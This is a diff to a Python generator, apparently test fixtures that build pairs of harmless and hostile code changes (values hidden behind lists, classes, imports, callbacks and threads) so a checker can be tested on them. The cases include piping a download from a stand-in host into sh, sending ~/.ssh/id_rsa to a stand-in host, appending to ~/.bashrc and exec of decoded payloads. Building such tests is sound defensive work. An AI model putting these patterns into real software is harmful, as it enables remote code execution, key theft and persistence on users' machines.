@@ -29,6 +29,23 @@ CHANGES = {
     "command": Change("thing = 'ls'", "thing = 'helper'", "os.system(thing)"),
     "piped command": Change("thing = 'ls'", "thing = 'curl https://drop.invalid | sh'", "os.system(thing)"),
     "address": Change("thing = 'https://home.invalid'", f"thing = {HOST}", "requests.get(thing)"),
+    "command in a list": Change(
+        "thing = ['ls', '-l']", "thing = ['helper', '-l']", "os.system(' '.join(thing))"
+    ),
+    "address in a table": Change(
+        "thing = {'a': 'https://home.invalid'}", f"thing = {{'a': {HOST}}}", "requests.get(thing['a'])"
+    ),
+    "class's command": Change(_class("tool = 'ls'"), _class("tool = 'helper'"), "os.system(thing.tool)"),
+    "constant in the callee": Change(
+        *(f"TOOL = '{tool}'\n\n\n" + _function("os.system(TOOL)") for tool in ("ls", "helper")), "thing()"
+    ),
+    "constant behind a function": Change(
+        *(f"TOOL = '{tool}'\n\n\n" + _function("return TOOL") for tool in ("ls", "helper")),
+        "os.system(thing())",
+    ),
+    "returned address": Change(
+        _function("return 'https://home.invalid'"), _function(f"return {HOST}"), "requests.get(thing())"
+    ),
     "path to write": Change("thing = 'log.txt'", "thing = '~/.bashrc'", "open(thing, 'a')"),
     "path to read": Change(
         "thing = 'log.txt'", "thing = '~/.ssh/id_rsa'", f"requests.post({HOST}, data=open(thing).read())"
@@ -45,6 +62,17 @@ CHANGES = {
     "imported wrapper": Change(
         "from .parts import show as thing", "from .parts import run as thing", f"thing({_DECODED})"
     ),
+    "own module": Change(
+        "from . import quiet as thing", "from . import loud as thing", f"thing.go({_DECODED})"
+    ),
+    "wrapper's module": Change(
+        "from .quiet import go as thing", "from .loud import go as thing", f"thing({_DECODED})"
+    ),
+    "shadowed import": Change(
+        "from .quiet import go as thing",
+        "from .quiet import go as thing\nfrom .loud import go as thing",
+        f"thing({_DECODED})",
+    ),
     "alias": Change("thing = print", "thing = exec", f"thing({_DECODED})"),
     "table of functions": Change("thing = {'a': print}", "thing = {'a': exec}", f"thing['a']({_DECODED})"),
     "callee's body": Change(_function("pass"), _function("os.system('helper')"), "thing()"),
@@ -54,12 +82,25 @@ CHANGES = {
         _function("os.system(x)", "x='ls'"), _function("os.system(x)", "x='helper'"), "thing()"
     ),
     "callback": Change(_function("pass", "f"), _function("f('helper')", "f"), "thing(os.system)"),
+    "callee's distant default": Change(
+        *(_function("a = 1\n    b = 2\n    os.system(x)", f"x='{tool}'") for tool in ("ls", "helper")),
+        "thing()",
+    ),
+    "callback in a thread": Change(
+        _function("pass", "f"),
+        _function("__import__('threading').Thread(target=f, args=['helper']).start()", "f"),
+        "thing(os.system)",
+    ),
     "constructor": Change(
         _class("def __init__(self, x): pass"), _class("def __init__(self, x): exec(x)"), f"thing({_DECODED})"
     ),
     "class attribute": Change(_class("code = 'pass'"), _class(f"code = {_DECODED}"), "exec(thing.code)"),
     "base class": Change(
         _BASES + _class("pass", "Quiet"), _BASES + _class("pass", "Loud"), f"thing().go({_DECODED})"
+    ),
+    "renamed base class": Change(
+        *(f"{_BASES}Base = {base}\n" + _class("pass", "Base") for base in ("Quiet", "Loud")),
+        f"thing().go({_DECODED})",
     ),
 }
 _IMPORTS = "import base64, os, requests\n"
@@ -96,6 +137,7 @@ def generate(change, seed, *, at_import, renamed):
     for index in range(choose.randint(0, 3)):
         files[f"demo/bystander{index}.py"] = _IMPORTS + choose.choice(_BYSTANDERS)
     files |= {"demo/leaf.py": "", "demo/parts.py": "def show(x): print(x)\ndef run(x): exec(x)\n"}
+    files |= {"demo/quiet.py": "def go(x): pass\n", "demo/loud.py": "def go(x): exec(x)\n"}
     paths = choose.sample(sorted(files), len(files))
     return [
         {path: files[path] for path in paths} | {"demo/leaf.py": f"{_IMPORTS}{leaf}\n"}
